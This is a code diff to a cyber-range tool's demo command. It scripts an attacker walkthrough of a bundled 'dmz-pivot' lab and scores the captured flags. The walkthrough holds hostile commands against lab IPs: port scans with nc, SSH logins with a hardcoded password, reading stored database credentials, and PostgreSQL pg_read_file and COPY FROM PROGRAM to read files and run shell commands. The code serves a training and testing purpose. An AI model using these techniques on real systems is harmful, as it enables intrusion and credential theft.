@@ -9,26 +9,35 @@ import { within } from '../../../core/waiting.ts';
 import { ownJob } from '../../runs/owner.ts';
 import { print, printable } from '../output.ts';
 import { cancellable, showProgress } from '../run-progress.ts';
+import { scoreText } from '../score-text.ts';
 import { sweepAtStart } from '../start-job.ts';
 import { verdictSummary } from '../verdict-text.ts';
 
 const COMMAND_TIMEOUT_MS = 60_000;
 const PROMPT = /agent@attacker:~\$ $/;
 
-/** What the attacker types, and what must come back. */
-const WALKTHROUGH: [command: string, expected: RegExp][] = [
+const SECRET = /\b[0-9a-f]{32}\b/;
+const ON_WEB = 'sshpass -p sunshine ssh -qo StrictHostKeyChecking=no webops@10.80.10.10';
+const ON_DB = 'PGPASSWORD=tide-table-47 psql -h 10.80.20.10 -U shop';
+
+/** What the attacker types, what must come back, and the goal that this is submitted to. */
+const WALKTHROUGH: [command: string, expected: RegExp, goal?: string][] = [
   ['nc -zv -w 2 10.80.20.10 5432', /succeeded/],
   ['nc -zv -w 2 10.80.20.10 22', /timed out/],
   ['curl -s 10.80.10.10 | grep h1', /Ask webops/],
+  [`${ON_WEB} cat .pgpass`, /tide-table/],
+  [`${ON_WEB} cat flag.txt; echo`, SECRET, 'web-login'],
+  [`${ON_DB} -c 'TABLE orders' | cat`, /\(3 rows\)/],
+  [`${ON_DB} -Atc "SELECT pg_read_file('/srv/exports/master-card.txt')"`, SECRET, 'gift-cards'],
   [
-    'sshpass -p sunshine ssh -qo StrictHostKeyChecking=no webops@10.80.10.10 cat .pgpass',
-    /tide-table/,
+    `${ON_DB} -qAtc "CREATE TEMP TABLE t (x text); COPY t FROM PROGRAM 'cat ~/token'; TABLE t"`,
+    SECRET,
+    'db-shell',
   ],
-  ["PGPASSWORD=tide-table-47 psql -h 10.80.20.10 -U shop -c 'TABLE orders' | cat", /\(3 rows\)/],
 ];
 
 async function walkThrough(held: HeldRange): Promise<void> {
-  const session = await held.openTerminal({ cols: 110, rows: 30 });
+  const session = await held.openTerminal({ cols: 160, rows: 30 });
   const output = held.terminals.output(session);
   const untilPrompt = async (): Promise<string> => {
     let text = '';
@@ -40,11 +49,14 @@ async function walkThrough(held: HeldRange): Promise<void> {
     return stripVTControlCharacters(text).replaceAll('\r', '').replace(/.*$/, '');
   };
   await untilPrompt();
-  for (const [command, expected] of WALKTHROUGH) {
+  for (const [command, expected, goal] of WALKTHROUGH) {
     held.terminals.write(session, `${command}\r`);
     const transcript = await untilPrompt();
     print(printable(`attacker$ ${transcript.trimEnd()}`));
-    if (expected.test(transcript.slice(command.length))) continue;
+    const [found] = expected.exec(transcript.slice(command.length)) ?? [];
+    const reply = found && goal && (await held.session?.submit(goal, found));
+    if (reply) print(`submit ${goal}: ${reply.outcome}`);
+    if (found) continue;
     const hint =
       'Run `range-studio doctor`, and check that examples/dmz-pivot has not been edited.';
     throw new StudioError(
@@ -57,11 +69,11 @@ async function walkThrough(held: HeldRange): Promise<void> {
 
 async function runExample(signal: AbortSignal): Promise<RunBinding> {
   print(
-    '1. Build the example dmz-pivot, and boot it. The first time, its base images take a few minutes.',
+    '1. Build the example dmz-pivot, prove it solvable, and boot it. The first time, its base images take a few minutes.',
   );
   const path = shippedPath('examples', 'dmz-pivot');
   const job = await ownJob(
-    { path, mode: 'run', buildFirst: true, asAnotherCopy: true },
+    { path, mode: 'run', buildFirst: true, challenge: 'pivot', asAnotherCopy: true },
     showProgress,
   );
   signal.addEventListener('abort', () => void job.stop());
@@ -69,10 +81,12 @@ async function runExample(signal: AbortSignal): Promise<RunBinding> {
     const { failure } = (await job.settled).run;
     if (failure) throw StudioError.from(failure);
     print(
-      '\n2. Use a terminal on the attacker. The router lets only tcp/5432 through to the database.',
+      '\n2. Play its challenge in a terminal on the attacker. The router lets only tcp/5432 through to the database.',
     );
     await walkThrough(job.held);
-    print('\n3. Stop the range and seal its record.');
+    print('\n3. Score the run from its evidence, stop the range and seal its record.');
+    print(scoreText(await job.play.score()));
+    await job.stop('finished');
   } finally {
     await job.stop();
     signal.throwIfAborted();
@@ -89,7 +103,7 @@ async function runExample(signal: AbortSignal): Promise<RunBinding> {
 export function register(program: Command): void {
   program
     .command('demo')
-    .description('build, run, seal and verify the example, with no window')
+    .description('build, play, score, seal and verify the example, with no window')
     .action(async () => {
       await sweepAtStart();
       const { location, seals } = await cancellable(runExample);
